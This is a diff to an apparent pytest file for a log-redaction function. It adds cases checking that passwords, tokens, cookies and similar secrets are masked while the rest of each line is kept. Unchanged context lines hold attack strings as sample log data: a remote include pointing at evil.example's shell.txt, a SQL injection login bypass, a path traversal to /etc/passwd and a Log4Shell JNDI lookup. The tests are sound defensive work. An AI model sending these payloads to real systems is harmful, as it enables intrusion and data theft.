@@ -85,11 +85,39 @@ def test_no_secret_is_left_wherever_its_text_is_cut():
         "GET /x?page=http://evil.example/shell.txt?cmd=id 404",
         "GET /login?password=%27%20or%201=1-- 200, GET /x?token=../../etc/passwd 404",
         "GET /x?key=${jndi:ldap://evil.example:1389/a} 404",
+        "\x1b[31mtotal_tokens=512\x1b[0m cache_key=a1, Duplicate entry for key 'PRIMARY'",
+        "mysql -u root -p shop; mkdir -p /srv; npm_config_registry",
         None,
     ],
 )
 def test_what_is_no_secret_stays(text):
     assert cleaned([text, ""]) == [text, ""]
+
+
+@pytest.mark.parametrize(
+    ("text", "left"),
+    [
+        ("\x1b[36mpassword\x1b[0m=\x1b[35mPLANT\x1b[0m n=1", "password=@ n=1"),
+        ("#033[36mtoken=#033[0mPLANT n=1", "token=@ n=1"),
+        ("map[Authorization:[Bearer PLANT] Accept:[*]]", "map[Authorization:@ Accept:[*]]"),
+        ("API key PLANT is invalid", "API key @ is invalid"),
+        ("No session id: PLANT", "No session id: @"),
+        ("Session [PLANT] expired", "Session [@] expired"),
+        ("SECRET_KEY_BASE=PLANT AccountKey=PLANT==", "SECRET_KEY_BASE=@ AccountKey=@"),
+        ("tokenValue=PLANT dbPass=PLANT token[0]=PLANT", "tokenValue=@ dbPass=@ token[0]=@"),
+        ('{"name":"DB_PASSWORD","value":"PLANT"}', '{"name":"DB_PASSWORD","value":@}'),
+        ('{"password": { "new": "PLANT" }, "n": 1}', '{"password": @, "n": 1}'),
+        ('{"cookies":{"a":"PLANT", "b":"PLANT"}}', '{"cookies":@}'),
+        ('{"token":["PLANT", "PLANT"]}', '{"token":@]}'),
+        ("COMMAND=/bin/mysql -P 3306 -pPLANT shop", "COMMAND=/bin/mysql -P 3306 -p@ shop"),
+        ("CMD (curl -s -u ann:PLANT localhost)", "CMD (curl -s -u ann:@ localhost)"),
+        ("Row (7, $2b$12$PLANT./abc)", "Row (7, @)"),
+        ("/(S(PLANTabcdefghijklm))/cart.aspx", "/@/cart.aspx"),
+    ],
+)
+def test_only_the_secret_goes(text, left):
+    left = left.replace("@", "[removed]")
+    assert cleaned([text.replace("PLANT", SECRET)]) == [left]
 
 
 def test_an_attack_stays_beside_a_secret():
